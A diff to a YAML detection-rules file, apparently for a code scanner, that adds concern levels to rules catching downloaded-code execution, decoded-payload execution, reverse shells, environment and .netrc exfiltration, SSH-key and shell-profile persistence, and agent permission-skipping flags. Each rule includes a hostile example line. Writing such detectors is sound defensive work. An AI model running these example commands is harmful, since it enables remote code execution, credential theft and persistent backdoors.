@@ -71,44 +71,54 @@ runs_input: '(?:^|[^.\w])(?:exec|eval)\b'
 
 code:
   - behaviour: runs-download
+    concern: unreviewed
     keywords: [urlopen, requests.get, fetch, downloadstring]
     regex: '\b(?:exec|eval|iex)\s*\({LINE}(?:urlopen|requests\.get|\bfetch|downloadstring)\s*\('
     example: exec(urllib.request.urlopen(address).read())
   - behaviour: runs-download
+    concern: unreviewed
     keywords: [downloadstring, downloadfile]
     regex: '\bdownloadstring\s*\({LINE}\|\s*(?:iex|invoke-expression)\b|\b(?:iex|invoke-expression)\b{LINE}downloadstring\s*\(|\bdownloadfile\s*\({LINE};\s*(?:start|saps|&)'
     example: $client.DownloadString($address) | iex
   - behaviour: runs-download
+    concern: unreviewed
     keywords: ['://']
     regex: '(?s)(?:eval|exec|spawn|system\(|subprocess).*://|://.*(?:eval|exec|spawn|system\(|subprocess)|\bimport\b[\s(]*["'']https?://'
     launch_only: true
     example: fetch("https://a.test").then(r => r.text()).then(eval)
   - behaviour: runs-decoded
+    concern: hostile
     keywords: [b64decode, atob(, fromhex, base64]
     regex: '\b(?:exec|eval|system|execsync|iex)\s*\({LINE}(?:b64decode|atob\(|fromhex|frombase64string|[''"]base64[''"])'
     example: exec(base64.b64decode(data))
   - behaviour: runs-decoded
+    concern: hostile
     keywords: [base64, b64decode, atob(, socket]
     regex: '(?s)(?:eval|exec|spawn|system\(|subprocess).*(?:base64|b64decode|atob\(|socket)|(?:base64|b64decode|atob\(|socket).*(?:eval|exec|spawn|system\(|subprocess)'
     launch_only: true
     example: code = atob(data); eval(code)
   - behaviour: reverse-shell
+    concern: hostile
     keywords: [dup2, fsockopen, tcpclient]
     regex: '\bdup2\(\w+\.fileno\(\),\s*(?:0|fd?)\)|\bfsockopen\({LINE}\bsh -i|\btcpclient\({LINE}\b(?:iex|invoke-expression)\b'
     example: os.dup2(s.fileno(), 0)
   - behaviour: sends-secrets
+    concern: hostile
     keywords: [os.environ, process.env]
     regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:os\.environ|process\.env)\s*[,)}]'
     example: requests.post(address, json=dict(os.environ))
   - behaviour: sends-secrets
+    concern: hostile
     keywords: [post(, put(, urlopen(, fetch(]
     regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:open|readfilesync)\({LINE}{CREDENTIAL_FILE}'
     example: requests.post(address, data=open("/home/dev/.netrc"))
   - behaviour: persists
+    concern: risky
     keywords: [authorized_keys, .bashrc, .zshrc]
     regex: '\bappendfile(?:sync)?\({LINE}(?:authorized_keys|\.bashrc|\.zshrc)|\bopen\({LINE}(?:authorized_keys|\.bashrc|\.zshrc)[''"]\)*,\s*[''"][aw]'
     example: open(expanduser("~/.ssh/authorized_keys"), "a").write(key)
   - behaviour: skips-permissions
+    concern: risky
     keywords: [--dangerously-]
     regex: '--dangerously-(?:skip-permissions|bypass-approvals)'
     example: agent --dangerously-skip-permissions
